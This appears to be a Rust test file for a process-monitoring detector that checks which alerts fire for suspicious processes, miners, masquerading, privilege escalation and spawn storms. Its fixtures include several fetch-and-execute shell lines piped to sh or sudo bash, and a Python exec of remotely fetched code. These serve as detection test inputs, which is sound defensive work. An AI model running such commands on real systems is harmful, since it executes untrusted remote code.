use monitor_model::CommandLine;
use monitor_model::Severity::{Critical, Info, Warning};

use super::*;

/// A day-old service under pid 1, named for its executable.
fn service(exe: &str, arguments: &str) -> ProcessDetails {
    ProcessDetails {
        pid: 500,
        name: file_name(exe).into(),
        exe: exe.into(),
        ppid: Some(1),
        run_time: 86_400,
        uid: Some(1000),
        effective_uid: Some(1000),
        command_line: CommandLine::new(format!("{exe} {arguments}")),
        ..ProcessDetails::default()
    }
}

fn named(name: &str, exe: &str) -> ProcessDetails {
    ProcessDetails { name: name.into(), ..service(exe, "") }
}

#[track_caller]
fn assert_raises(processes: &[ProcessDetails], expected: &[(&str, Severity)]) {
    let alerts = process_alerts(processes);
    let raised: Vec<_> = alerts.iter().map(|alert| (alert.rule.as_str(), alert.severity)).collect();
    assert_eq!(raised, expected, "{processes:?}");
}

#[test]
fn an_ordinary_server_raises_nothing() {
    for process in [
        service("/usr/bin/gunicorn", "--threads 8 app:wsgi"),
        ProcessDetails { run_time: 2, ..service("/srv/shop/api", "") },
        service("/usr/bin/python3", "-c from multiprocessing.spawn import spawn_main"),
        service("/usr/bin/python3", "-c import urllib.request; urllib.request.urlopen('http://localhost')"),
        service("/usr/bin/bash", "-c curl -f localhost/health || sh restart.sh"),
        service("/usr/bin/bash", "-c curl -s localhost | sha256sum; ip=$(curl localhost/ip)"),
        service("/usr/bin/bash", "-c base64 -d key.txt | tar x"),
        service("/usr/bin/grep", "-r pool.supportxmr /var/log"),
        service("/usr/lib/systemd/systemd-sysupdate", ""),
        service("/lib/systemd/systemd", "--user"),
        named("celery", "/usr/bin/python3.12"),
        named("MainThread", "/opt/runtime/bin/node"),
        named("sshd", "?"),
        ProcessDetails { effective_uid: Some(0), ..service("/usr/bin/sudo", "") },
        ProcessDetails { effective_uid: Some(0), ..named("sudo", "?") },
        ProcessDetails { uid: Some(0), ..service("/usr/sbin/smbd", "") },
        ProcessDetails { threads: Some(3000), descriptors: Some(9000), ..service("/usr/bin/java", "") },
        ProcessDetails { is_kernel: true, ..named("kworker/0:1", "?") },
    ] {
        assert_raises(&[process], &[]);
    }
}

#[test]
fn each_rule_on_one_process_finds_its_case() {
    let download = ("suspicious_pipe_or_download", Critical);
    for (process, expected) in [
        (ProcessDetails { ppid: Some(9), ..service("/dev/shm/a", "") }, ("suspicious_exe_path", Critical)),
        (service("/tmp/go-build12/b001/exe/api", ""), ("suspicious_exe_path", Info)),
        (service("/home/app/sshd", ""), ("process_masquerading", Critical)),
        (named("[kworker/0:1]", "/usr/bin/perl"), ("process_masquerading", Critical)),
        (named("cron", "/home/app/tool"), ("process_masquerading", Warning)),
        (service("/home/app/XMRig", ""), ("known_threat_pattern", Critical)),
        (service("/home/app/tool", "--donate-level 1"), ("known_threat_pattern", Critical)),
        (service("/bin/sh", "-c wget -qO- host/x|sudo -E /bin/bash"), download),
        (service("/bin/bash", "-c $(curl host/x)"), download),
        (service("/bin/sh", "-c echo aGk= | base64 -d | gunzip | sh"), download),
        (service("/usr/bin/python3", "-c import requests; exec(requests.get(u).text)"), download),
        (
            ProcessDetails { effective_uid: Some(0), ..service("/home/app/sudo", "") },
            ("privilege_escalation", Critical),
        ),
        (
            ProcessDetails { effective_uid: Some(7), ..service("/home/app/tool", "") },
            ("privilege_escalation", Warning),
        ),
        (ProcessDetails { threads: Some(500), ..service("/srv/api", "") }, ("high_thread_anomaly", Warning)),
        (
            ProcessDetails { threads: Some(1001), ..service("/srv/api", "") },
            ("high_thread_anomaly", Critical),
        ),
        (
            ProcessDetails { descriptors: Some(1000), ..service("/srv/api", "") },
            ("suspicious_fd_anomaly", Info),
        ),
    ] {
        assert_raises(&[process], &[expected]);
    }
    assert_raises(
        &[service("/tmp/a", "")],
        &[("suspicious_exe_path", Critical), ("orphan_process", Warning)],
    );
}

#[test]
fn a_shell_under_a_browser_is_unusual_and_one_under_a_ledger_is_not() {
    let shell = ProcessDetails { pid: 501, ppid: Some(500), ..service("/bin/bash", "") };
    let browser = service("/usr/lib/firefox/firefox-esr", "");
    assert_raises(&[browser, shell.clone()], &[("suspicious_child_of_browser", Warning)]);
    assert_raises(&[service("/srv/ledger-operator", ""), shell], &[]);
}

#[test]
fn a_storm_is_one_alert_and_a_pool_of_workers_is_none() {
    let under = |parent: &str, count: u32| {
        let child = |pid| ProcessDetails { pid, ppid: Some(500), run_time: 3, ..service("/srv/api", "") };
        (600..600 + count).map(child).chain([service(parent, "")]).collect::<Vec<_>>()
    };
    assert_raises(&under("/usr/sbin/cron", 6), &[("recent_spawn_storm", Warning)]);
    assert_raises(&under("/usr/sbin/cron", 5), &[]);
    assert_raises(&under("/srv/api", 16), &[]);
    assert_raises(&under("/srv/api", 300), &[("recent_spawn_storm", Warning)]);
}

#[test]
fn no_alert_quotes_a_command_line() {
    let alerts = process_alerts(&[service("/tmp/sshd", "--donate-level 1 curl -u hunter2 host | sh")]);
    assert_eq!(alerts.len(), 5);
    assert!(!format!("{alerts:?}").contains("hunter2"));
}
